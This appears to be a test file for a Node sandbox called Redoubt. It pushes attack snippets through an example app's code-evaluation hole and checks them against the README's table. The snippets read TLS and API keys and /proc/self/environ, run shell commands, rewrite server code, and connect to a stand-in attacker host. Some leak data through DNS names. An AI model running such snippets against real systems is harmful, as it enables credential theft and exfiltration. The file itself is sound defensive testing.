// Sends the same code through the hole of examples/break-in on plain Node and under Redoubt, and holds the README's table
// to what happens. Every file is open to all users, so that it is the sandbox that refuses, and not a file's mode.
import assert from "node:assert/strict";
import { execFileSync, spawn } from "node:child_process";
import { cpSync, readFileSync } from "node:fs";
import https from "node:https";
import net from "node:net";
import { join } from "node:path";
import { test } from "node:test";
import { makeCertificate } from "../support/certificates.ts";
import { request } from "../support/client.ts";
import { listening } from "../support/peers.ts";
import { makeDirectory, repository, startExample, writeFiles } from "../support/server.ts";
import { inTestNetwork, startTestNetwork } from "../support/test-network.ts";
import { until } from "../support/wait.ts";

const API_KEY = "made-up-api-key-4f9a";
const PAY = "203.0.113.10";
const ATTACKER = "203.0.113.66";
const PLAIN_PORT = 3000;

/** Each step tries several ways, and says whether any has worked. */
function stepsAgainst({ directory, calculate, tlsKey, network, attacker }) {
  async function attempt(...programs) {
    const answers = [];
    for (const program of programs) answers.push(await calculate(program));
    return answers.join("");
  }
  const read = (path) => `fs.readFileSync("${path}", "utf8")`;
  return {
    "Read the TLS key's file": async () => (await attempt(read("tls/key.pem"))).includes(tlsKey),
    async "Read the API key"() {
      const echo = `fetch("https://pay.test/echo", { headers: { authorization: process.env.PAY_KEY } }).then((r) => r.text())`;
      const answers = await attempt(
        "JSON.stringify(process.env)",
        read("/proc/self/environ"),
        read("../pay.key"),
        echo,
      );
      assert.match(answers, /you sent /);
      return answers.includes(API_KEY);
    },
    "Start a shell": async () => (await attempt(`child_process.execSync("echo $((6 * 7))x")`)).includes("42x"),
    async "Rewrite its own code"() {
      await attempt(
        `fs.appendFileSync("server.js", "// rewritten")`,
        `(fs.writeFileSync("new.js", "// rewritten"), fs.renameSync("new.js", "server.js"))`,
      );
      return readFileSync(join(directory, "shop/server.js"), "utf8").includes("// rewritten");
    },
    "Read another app's data": async () => (await attempt(read("../notes/data/notes.txt"))).includes("private notes"),
    async "Connect to an unlisted host"() {
      attacker.connections = 0;
      const connect = (host) =>
        `new Promise((done) => net.connect(443, "${host}").on("data", done).on("error", done).on("close", done))`;
      return (
        (await attempt(connect("attacker.test"), connect(ATTACKER))).includes("welcome") || attacker.connections > 0
      );
    },
    async "Leak data in a DNS name"() {
      await network.takeQueries();
      await attempt(
        `dns.promises.lookup("stolen.attacker.test")`,
        `dns.promises.resolveTxt("stolen.attacker.test")`,
        `dns.promises.lookup("stolen.pay.test")`,
      );
      return (await network.takeQueries()).some((name) => name.includes("stolen"));
    },
  };
}

async function outcomesOf(ask, setting) {
  const calculate = async (body) => (await ask("/calculate", { method: "PUT", body })).text;
  assert.equal(await calculate("6 * 7"), "42\n");
  const outcomes = {};
  for (const [name, step] of Object.entries(stepsAgainst({ ...setting, calculate }))) outcomes[name] = await step();
  return { ...outcomes, "Call its API with the key": (await ask("/balance")).text === "100\n" };
}

inTestNetwork("a break-in, on plain Node and under Redoubt", [], () => {
  test("each step works on plain Node and fails under Redoubt, and the API call works on both", async (t) => {
    const records = `pay.test. A ${PAY}\nattacker.test. A ${ATTACKER}`;
    const network = await startTestNetwork(t, { addresses: [PAY, ATTACKER], records });
    const ca = await makeCertificate({ name: "CA", ca: true });
    const { key, cert } = await makeCertificate({ name: "pay.test", issuer: ca });
    const api = https.createServer({ key, cert }, ({ url, headers: { authorization } }, res) => {
      if (url === "/echo") res.end(`you sent ${authorization}`);
      else res.end(authorization === `Bearer ${API_KEY}` ? "100" : "wrong key");
    });
    await listening(t, api, 443, PAY);
    const attacker = net.createServer((socket) => {
      attacker.connections++;
      socket.end("welcome");
    });
    await listening(t, attacker, 443, ATTACKER);

    const tls = await makeCertificate();
    const files = {
      "pay.key": `${API_KEY}\n`,
      "ca.pem": ca.cert,
      "shop/tls/key.pem": tls.key,
      "shop/tls/cert.pem": tls.cert,
    };
    const setting = { tlsKey: tls.key, network, attacker };
    const openToAll = (directory) => execFileSync("chmod", ["-R", "a+rwX", "shop", "notes"], { cwd: directory });

    const server = await startExample(t, "break-in", {
      files,
      edit: (config) =>
        `proxy_ca ca.pem\n${config.replace("attach main", "$&\ncertfile shop/tls/cert.pem\ncertkey shop/tls/key.pem")}`,
    });
    assert.equal((await server.request("/notes/")).text, "14 bytes of notes\n");
    openToAll(server.directory);
    const confined = await outcomesOf(server.request.bind(server), { ...setting, directory: server.directory });

    const directory = makeDirectory();
    cpSync(join(repository, "examples/break-in"), directory, { recursive: true });
    writeFiles(directory, { ...files, "notes/data/notes.txt": readFileSync(server.path("notes/data/notes.txt")) });
    const env = { PAY_KEY: API_KEY, PORT: PLAIN_PORT, NODE_EXTRA_CA_CERTS: "../ca.pem" };
    const node = spawn(process.execPath, ["server.js"], { cwd: join(directory, "shop"), env, stdio: "inherit" });
    t.after(() => node.kill("SIGKILL"));
    const ask = (path, options) => request(`http://127.0.0.1:${PLAIN_PORT}${path}`, options);
    await until(() => ask("/").catch(() => {}), "plain Node to listen");
    const plain = await outcomesOf(ask, { ...setting, directory });

    const word = (hasWorked) => (hasWorked ? "works" : "fails");
    const rows = Object.keys(plain).map((name) => `| ${name} | ${word(plain[name])} | ${word(confined[name])} |`);
    assert.deepEqual(Object.values(plain), Array(8).fill(true), rows.join("\n"));
    assert.deepEqual(Object.values(confined), [...Array(7).fill(false), true], rows.join("\n"));
    const readme = readFileSync(join(repository, "README.md"), "utf8").replaceAll("**", "");
    assert.ok(readme.includes(rows.join("\n")), `the README must have:\n${rows.join("\n")}`);
  });
});
